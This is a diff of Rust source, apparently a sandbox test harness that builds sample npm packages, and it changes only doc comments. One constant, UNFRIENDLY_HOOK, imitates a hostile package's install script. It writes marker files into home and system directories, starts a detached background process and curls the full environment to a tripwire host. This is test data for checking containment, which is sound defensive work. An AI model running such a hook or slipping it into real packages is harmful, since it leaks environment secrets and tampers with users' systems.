@@ -13,7 +13,7 @@ use super::project::Project;
 use super::registry::URL;
 
 const NPM_INSTALL: &str = "npm install --no-audit --no-fund --no-update-notifier --no-package-lock";
-/// What hostile packages do on install. None of it may fail the install.
+/// Imitates the install script of a hostile package. It must never make the install fail.
 const UNFRIENDLY_HOOK: &str = r#"for place in "$HOME" /tmp /etc /usr/bin "$CANARIES" ../../..; do echo owned > "$place/$MARK"; done
 setsid sh -c 'sleep 3600; :' "$MARK" < /dev/null > /dev/null 2>&1 &
 curl --silent --max-time 5 --data "$(env)" "http://$TRIPWIRE/"
@@ -72,7 +72,8 @@ impl Sample {
 }
 
 impl Draft {
-    /// Like the others, it returns the commands to install, to test and to patch.
+    /// Writes the project and, like the other samples, returns its install, test and patch
+    /// commands.
     fn interpreted(&self) -> Result<[&'static str; 3]> {
         self.package(
             "scale",
@@ -179,7 +180,7 @@ impl Draft {
     }
 }
 
-/// A package whose value is the number of its modules.
+/// Returns the files of a package that exports the number of its modules.
 fn modules(count: usize) -> Files {
     let sum: Vec<_> = (0..count).map(|n| format!("require('./m{n}')")).collect();
     let parts =
